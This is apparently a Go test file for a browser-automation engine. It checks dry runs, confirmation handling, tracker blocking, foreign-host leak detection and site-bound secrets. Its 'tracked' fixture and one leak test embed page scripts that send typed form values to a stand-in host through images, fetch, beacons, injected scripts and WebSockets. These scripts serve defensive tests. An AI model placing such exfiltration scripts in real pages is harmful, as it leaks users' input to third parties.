package engine_test

import (
	"bytes"
	"io"
	"net/http"
	"regexp"
	"strings"
	"sync/atomic"
	"testing"
	"time"

	"github.com/surefoot/surefoot/internal/bql/bqltest"
	"github.com/surefoot/surefoot/internal/browser/browsertest"
	"github.com/surefoot/surefoot/internal/engine"
	"github.com/surefoot/surefoot/internal/engine/playbookflow"
	"github.com/surefoot/surefoot/internal/engine/remote"
	"github.com/surefoot/surefoot/internal/flow/report"
)

func delayed(ms time.Duration, then http.HandlerFunc) http.HandlerFunc {
	return func(w http.ResponseWriter, r *http.Request) {
		select {
		case <-time.After(ms * time.Millisecond):
			then(w, r)
		case <-r.Context().Done():
		}
	}
}

func (s *stage) remoteFlow(steps ...string) engine.Job {
	return engine.Job{Flow: playbookflow.Flow{}, Playbook: s.remoteBook(steps...)}
}

func TestRemoteDryRunSendsNothing(t *testing.T) {
	t.Parallel()
	const write = `fetch('/x', {method: 'POST'})`
	for name, c := range map[string]struct {
		page, click string
		want        report.DryRun
	}{
		"a form":           {`<form method="post" action="/x"><button>Tidy</button></form>`, "Tidy", report.DryRun{Checked: 2, Unchecked: 1}},
		"a plain button":   {`<button onclick="` + write + `">Tidy</button>`, "Tidy", report.DryRun{Checked: 2, Unchecked: 1}},
		"a link that acts": {`<a href="/acted">Delete draft</a>`, "Delete draft", report.DryRun{Checked: 2, Unchecked: 1}},
		"a longer label":   {`<a href="/acted">Delete draft</a>`, "draft", report.DryRun{Checked: 2, Unchecked: 1}},
		"a wrong guess":    {`<a href="/f" onclick="event.preventDefault(); ` + write + `">Drafts</a>`, "Drafts", report.DryRun{Checked: 2, Unchecked: 1}},
		"a plain link":     {`<a href="/f">Drafts</a>`, "Drafts", report.DryRun{Checked: 3}},
	} {
		t.Run(name, func(t *testing.T) {
			s := newStage(t, pages{"/r": c.page, "/f": form("/x", "Publish"), "/acted": http.HandlerFunc(func(http.ResponseWriter, *http.Request) { t.Error("the link was followed") })})
			s.useBQL()
			job := s.remoteFlow("click "+c.click, "click Publish")
			job.DryRun = true
			if result := s.run(job, report.Ready); result.Committed || result.DryRun == nil || *result.DryRun != c.want {
				t.Errorf("%+v of %+v", result.DryRun, result)
			}
		})
	}
}

func TestRemoteWriteBeforeAStopIsCommitted(t *testing.T) {
	s := newStage(t, pages{"/r": `<button onclick="fetch('/x', {method: 'POST'})">Tidy</button><a href="/r?2">Drafts</a>`, "POST /x": "ok"})
	s.useBQL()
	if result := s.run(s.remoteFlow("click Drafts", "click Publish"), report.Failed); result.Committed {
		t.Errorf("a link: %+v", result)
	}
	if result := s.run(s.remoteFlow("click Tidy", "click Publish"), report.Failed, "/x"); !result.Committed {
		t.Errorf("a write: %+v", result)
	}
}

func TestRemoteConfirmationMustStand(t *testing.T) {
	t.Parallel()
	const confirmed = post + `.then(confirm)`
	for name, c := range map[string]struct {
		onClick string
		outcome report.Outcome
		posts   []string
	}{
		"taken back later":        {confirmed + `.then(() => setTimeout(retract, 700))`, report.Failed, nil},
		"taken back by a request": {confirmed + `.then(() => setTimeout(() => fetch('/slow').then(retract), 700))`, report.Failed, nil},
		"a code page":             {confirmed + `.then(() => setTimeout(() => location = '/code', 700))`, report.NeedsInput, nil},
		"a request stays out":     {confirmed + `.then(() => fetch('/never'))`, report.Unconfirmed, nil},
		"sent twice":              {`fetch('/flaky', {method: 'POST'}).then(() => ` + confirmed + `)`, report.Unconfirmed, []string{"/flaky"}},
	} {
		t.Run(name, func(t *testing.T) {
			s := newStage(t, with(title+loose+`<p id="note" role="status"></p><script>
				const confirm = () => note.innerHTML = '`+sent+`', retract = () => note.textContent = 'Something went wrong.'
				go.onclick = () => { `+c.onClick+` }</script>`, pages{
				"/slow": delayed(1500, status(200, "")), "/never": delayed(1e6, nil), "POST /flaky": status(503, ""),
				"/code": `<form><label>Code <input autocomplete="one-time-code"></label><button>Verify</button></form>`,
			}))
			s.useBQL()
			s.engine.Limits.Stand, s.engine.Limits.Settle = time.Second, 4*time.Second
			s.shelveRemote()
			s.run(engine.Job{}, c.outcome, append(c.posts, mail)...)
		})
	}
}

// tracked is a reset form whose script tells another party what was typed, in each way that it can.
func tracked(leaks *atomic.Int64) pages {
	return with(resetPage+`<script>oninput = ({target: {value}}) => {
		if (!value.endsWith('.test')) return
		const url = 'OTHER/t?' + encodeURIComponent(value)
		new Image().src = url; fetch(url, {mode: 'no-cors'}); navigator.sendBeacon('OTHER/t', value)
		document.head.append(Object.assign(document.createElement('script'), {src: url}))
		new WebSocket(url.replace('http', 'ws'))
	}</script>`, pages{
		"/t":         http.HandlerFunc(func(http.ResponseWriter, *http.Request) { leaks.Add(1) }),
		"POST /mail": `<body><script src="OTHER/app.js"></script>`, "/app.js": status(200, `document.write('`+sent+`')`, "Content-Type", "text/javascript"),
	})
}

func TestRemoteTrackersGetNothing(t *testing.T) {
	var leaks atomic.Int64
	s := newStage(t, tracked(&leaks))
	s.useBQL()
	s.shelveRemote()
	if s.run(engine.Job{}, report.Success, mail); leaks.Load() > 0 {
		t.Errorf("%d requests reached the tracker", leaks.Load())
	}
}

func TestRemoteLeakIsNoSuccess(t *testing.T) {
	s := newStage(t, with(resetPage+`<script>onchange = e => fetch('OTHER/t?' + encodeURIComponent(e.target.value), {mode: 'no-cors'})</script>`, pages{
		"/t": "ok", "POST /mail": delayed(500, status(200, sent)),
	}))
	server := &bqltest.Server{Connect: browsertest.Connect}
	// This service ignores the rule on hosts.
	s.useService(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		body, _ := io.ReadAll(r.Body)
		r.Body = io.NopCloser(bytes.NewReader(regexp.MustCompile(`, regex: \[.*?\)http\\"\]`).ReplaceAll(body, nil)))
		server.ServeHTTP(w, r)
	}))
	s.shelveRemote()
	if result := s.run(engine.Job{}, report.Unconfirmed, mail); result.ReasonCode != report.ForeignHost || !strings.Contains(result.Reason, "localhost") {
		t.Errorf("%+v", result)
	}
}

const remoteSignIn = `<form method="post" action="/in"><label>Password <input type="password" name="p" id="p"></label>` +
	`<button type="button" onclick="p.type = 'text'; out.textContent = 'It is ' + p.value">Show</button><button>Log in</button></form><p id="out"></p>`

func TestRemoteSecretIsForOneSite(t *testing.T) {
	s := newStage(t, pages{"/r": remoteSignIn, "POST /in": "<p>All set</p>"})
	server := s.useBQL()
	job := s.remoteFlow("type __PASSWORD__", "click Log in")
	job.Secrets = map[string]engine.Secret{"password": {Text: "fig-4410", Site: "birch.test"}}
	if result := s.run(job, report.Failed); result.ReasonCode != report.ForeignHost || server.Requests.Load() != 0 {
		t.Errorf("after %d requests: %+v", server.Requests.Load(), result)
	}
	job.Secrets["password"] = engine.Secret{Text: "fig-4410", Site: s.url}
	if mutation, err := remote.Compile(s.job(job), job.Playbook, nil, false); err != nil || strings.Contains(mutation, "fig-4410") {
		t.Errorf("the mutation holds the secret, or %v", err)
	}
	s.run(job, report.Success, "/in p=fig-4410")
}

func TestRemotePlaybookPasswordIsNotKept(t *testing.T) {
	s := newStage(t, pages{"/r": remoteSignIn})
	s.useBQL()
	s.run(s.remoteFlow("type fig-4410|Type fig-4410 as the password", "click Show", "click Gone"), report.Failed)
	s.keepsNo("fig-4410")
}
